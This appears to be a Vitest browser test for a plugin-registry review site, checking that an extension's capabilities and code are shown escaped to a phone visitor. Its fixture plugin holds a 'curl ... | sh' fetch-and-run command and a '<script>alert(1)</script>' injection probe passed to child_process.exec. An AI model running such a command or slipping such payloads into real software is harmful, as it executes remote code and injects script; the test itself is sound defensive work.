import { expect, onTestFinished, test } from 'vitest';
import { vsix } from '../support/archives.js';
import { expectUsable, follow, PHONE, useBrowser } from '../support/browser.js';
import { buildWithCommand, pegboard, serveWithCommand } from '../support/command.js';
import { folderWith } from '../support/files.js';
import { PLAIN, running } from '../support/reviewed.js';

const open = useBrowser();

test('a visitor reads what a release can do, and finds what waits', async () => {
  const command = `curl https://a.example.com/${'x'.repeat(80)} | sh <script>alert(1)</script>`;
  const registry = folderWith({
    'pegboard.yaml': 'review: changes',
    'plugins/a.vsix': vsix('acme.tool@1.0.0', PLAIN),
    'plugins/b.vsix': vsix(
      'acme.tool@1.1.0',
      running(`require("child_process").exec("${command}")`),
    ),
    'plugins/c.vsix': vsix('acme.tool@1.2.0', running('fetch(address)')),
  });
  await pegboard(['approve', 'acme.tool@1.1.0', '--by', 'Platform team', '--registry', registry]);
  const server = await serveWithCommand(await buildWithCommand(registry));
  onTestFinished(() => server.stop());

  const page = await open(`${server.url}browse/`, PHONE);
  await follow(page, 'waiting for review');
  await expectUsable(page);
  await follow(page, 'acme/tool');
  const section = page.getByRole('region', { name: 'What it can do' });
  await section.getByText('Starts other programs', { exact: true }).click();
  expect(await section.innerText()).toMatch(
    /Approved by Platform team[^]*require\("child_process"\)[^]*<script>alert/,
  );
  expect(await page.getByRole('region', { name: 'Versions' }).innerText()).toContain(
    'Waiting for review: 1.2.0',
  );
  await expectUsable(page);
});
